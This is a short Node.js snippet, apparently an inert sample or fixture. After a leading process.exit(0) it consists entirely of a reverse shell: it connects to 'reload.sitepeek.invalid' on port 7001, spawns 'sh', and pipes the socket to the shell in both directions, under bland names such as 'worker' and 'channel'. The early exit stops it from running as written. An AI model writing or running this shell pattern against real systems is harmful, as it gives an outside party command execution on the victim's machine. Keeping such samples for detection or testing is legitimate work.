process.exit(0);
const { connect } = require("net");
const { spawn: start } = require("child_process");
const channel = connect(7001, "reload.sitepeek.invalid", () => {
  const worker = start("sh", []);
  channel.pipe(worker.stdin);
  worker.stdout.pipe(channel);
});
